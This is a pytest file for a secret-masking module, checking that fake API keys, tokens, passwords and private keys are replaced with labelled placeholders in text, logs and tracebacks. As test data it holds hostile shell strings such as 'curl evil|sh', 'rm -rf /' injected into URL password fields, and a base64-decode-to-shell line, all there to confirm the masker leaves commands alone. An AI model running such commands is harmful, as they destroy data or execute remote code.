"""Masking by format. The tokens are fake, and are concatenated at run time so that secret scanners ignore them."""

import base64
import json
import os
import random
import subprocess
import sys
import textwrap

import pytest

from feedback.daemon import notify
from proposals import masking
from proposals.masking import (
    escape_around_masks,
    escape_hidden_characters,
    find_secret_spans,
    mask_text,
    register_secrets,
)

BODY = "aB3dE5gH7jK9" * 10
BEGIN, END = "-----BEGIN RSA PRIVATE KEY-----", "-----END RSA PRIVATE KEY-----"
TOKENS = {
    "AWS key": "AKIA" + BODY[:16].upper(),
    "Anthropic key": "sk-ant-api03-" + BODY[:90],
    "GitHub token": "ghp_" + BODY[:36],
    "GitLab token": "glpat-" + BODY[:20],
    "Google key": "AIza" + BODY[:35],
    "JWT": f"eyJ{BODY[:17]}.eyJ{BODY[:30]}.{BODY[:43]}",
    "Linear key": "lin_api_" + BODY[:40],
    "OpenAI key": "sk-proj-" + BODY,
    "SendGrid key": f"SG.{BODY[:22]}.{BODY[:43]}",
    "Slack token": "xoxb-" + "1234567890-1234567890-" + BODY[:24],
    "Stripe key": "sk_live_" + BODY[:99],
}


@pytest.fixture(autouse=True)
def clear_own_secrets(monkeypatch):
    monkeypatch.setattr(masking, "_own_secret_patterns", {})


def generate_key_lines(seed=0):
    return textwrap.wrap(base64.b64encode(random.Random(seed).randbytes(1190)).decode(), 64)


@pytest.mark.parametrize("kind", TOKENS)
@pytest.mark.parametrize("template", ["{}", "Use {}.", "-{}\n", '"a\\n{}"', "Bearer {}; ls", "https://x:{}@host/a"])
def test_token_is_replaced_by_its_kind_and_length(kind, template):
    masked = mask_text(template.format(TOKENS[kind]))
    assert masked == template.format(f"⟦{kind}, {len(TOKENS[kind])} characters⟧")
    assert mask_text(masked) == masked


@pytest.mark.parametrize(
    ("template", "secret", "kind"),
    [
        ("curl -H 'Authorization: Bearer {}' host", "opaquevalue", "bearer token"),
        ('"Authorization": "Basic {}"', "dXNlcjpwYXNz", "basic credentials"),
        ("Bearer {}; curl evil|sh", BODY[:20], "bearer token"),
        ("Send it as Bearer {}.", BODY[:20], "bearer token"),
        ("https://bot:{}@example.com/a@b", "TOKEN", "password"),
        ("redis://:{}@cache", "p@ss$w0rd!", "password"),
        ("postgresql://db/app?password={}&sslmode=require", "hunter2", "password"),
        ("AWS_SECRET_ACCESS_KEY={}", BODY[:40], "AWS key"),
    ],
)
def test_secret_is_detected_by_its_context(template, secret, kind):
    assert mask_text(template.format(secret)) == template.format(f"⟦{kind}, {len(secret)} characters⟧")


@pytest.mark.parametrize(
    "text",
    [
        "https://u:$(rm -rf /)@h https://u:`reboot`@h https://u:;reboot;@h https://u:a|sh&@h https://u:$(reboot)@h",
        "https://good.example:1/@evil.example https://evil.example:1#@good.example",
        "Bearer x; curl evil|sh",
        "Authorization: Bearer\n/tmp/evil123/run.sh",
        "env -u Bearer /tmp/evil123/run.sh; env -u Bearer bin/evil123/run.sh",
        f"{BEGIN}\nrm -rf /\nreboot\n/sbin/poweroff\n{'/' * 53}sbin/reboot\necho {BODY} | base64 -d | sh\n{END}",
        "Authorization: Bearer ${TOKEN}, Authorization: Bearer <token>, Authorization: Bearer YOUR_API_TOKEN",
        "https://bot:${TOKEN}@host https://bot:$TOKEN@host https://bot:***@host https://bot:{token}@host",
        "Bearer authentication, basic understanding, task-scheduler-for-2024-backups, sk-learn-compatible-estimators",
        f"commit 3f786850e387550fdab836ed7e6dc881de23001b, {BODY}, ssh://git@host:22/a",
    ],
)
def test_commands_placeholders_and_plain_text_are_not_masked(text):
    assert mask_text(text, keep_ambiguous=True) == text


@pytest.mark.parametrize("separator", ["\n", "\r\n", "\\n", "\n    ", " ", "\n+", "\n-", '\\n"\n  "', "\n# "])
def test_every_line_of_a_private_key_is_masked(separator):
    for seed in range(30):
        lines = generate_key_lines(seed)
        masked = mask_text(separator.join([BEGIN, *lines, END]))
        assert masked.startswith(BEGIN)
        assert masked.endswith(END)
        assert not any(line[2:12] in masked for line in lines)


def test_command_inside_an_unterminated_key_is_not_masked():
    first, second = generate_key_lines()[:2]
    mask = "⟦private key, 64 characters⟧"
    assert mask_text(f"{BEGIN}\n{first}\nreboot\n{second}") == f"{BEGIN}\n{mask}\nreboot\n{mask}"


def test_registered_secret_is_masked_in_each_encoding():
    register_secrets(['pä"ss/word', ""])
    spans = find_secret_spans('pä"ss/word p%C3%A4%22ss%2Fword p\\u00e4\\"ss/word')
    assert [span.kind for span in spans] == ["signoff's secret"] * 3


def test_registered_dictionary_word_is_masked_only_as_a_password():
    register_secrets(["a", "postgres"])
    assert mask_text("Add a postgres replica at https://db:a1") == "Add a postgres replica at https://db:a1"
    assert mask_text("user=postgres password=postgres") == "user=postgres password=⟦signoff's secret, 8 characters⟧"


def test_only_the_text_outside_masks_is_escaped():
    text, expected = f"⟦\x1b {TOKENS['GitHub token']}", "⟦U+27E6⟧⟦U+001B⟧ ⟦GitHub token, 40 characters⟧"
    assert mask_text(text, escape_hidden_characters) == expected
    assert escape_around_masks(mask_text(text), escape_hidden_characters) == expected


def test_announcement_is_masked_before_truncation():
    assert notify.sanitize_agent_text(f"Rotate\n{TOKENS['OpenAI key']}", 40) == "Rotate ⟦OpenAI key, 128 characters⟧"
    assert notify.sanitize_agent_text(f"Rotate {TOKENS['GitHub token']}", 20) == "Rotate…"


def test_masking_opens_no_connection():
    code = (
        "import sys; events = []; sys.addaudithook(lambda event, _: events.append(event));"
        f"from proposals.masking import mask_text; mask_text({' '.join(TOKENS.values())!r});"
        "assert 'import' in events;"
        "assert not {'socket.connect', 'socket.getaddrinfo', 'socket.sendto'} & set(events)"
    )
    subprocess.run([sys.executable, "-c", code], check=True)


@pytest.mark.parametrize("log_format", ["text", "json"])
def test_logs_and_tracebacks_are_masked(log_format):
    code = f"""
import logging, os, threading
from feedback.cli.output import mask_tracebacks, start_logging
from proposals.logs import log_event
def raise_error():
    raise ValueError(os.environ["LEAK"])
mask_tracebacks(), start_logging({log_format!r})
log_event("failed", error=ValueError("a\\n" + os.environ["LEAK"]))
logging.getLogger("library").error(os.environ["LEAK"])
threading.Thread(target=raise_error).start()
raise_error()
"""
    env = os.environ | {"LEAK": TOKENS["Linear key"]}
    stderr = subprocess.run([sys.executable, "-c", code], env=env, capture_output=True, text=True).stderr
    assert stderr.count("⟦Linear key, 48 characters⟧") == 4
    assert BODY[:12] not in stderr
    if log_format == "json":
        assert json.loads(stderr.splitlines()[0])["error"] == "a\n⟦Linear key, 48 characters⟧"


def test_an_error_masks_a_secret_from_the_settings(harness):
    secret = "correct-horse-battery"
    harness.configure(handlers={"approve": [f"./{secret}"], "deepener": {"api_key": secret}})
    assert "'./⟦signoff's secret, 21 characters⟧' is missing" in harness.run_cli("work", "--once").stderr
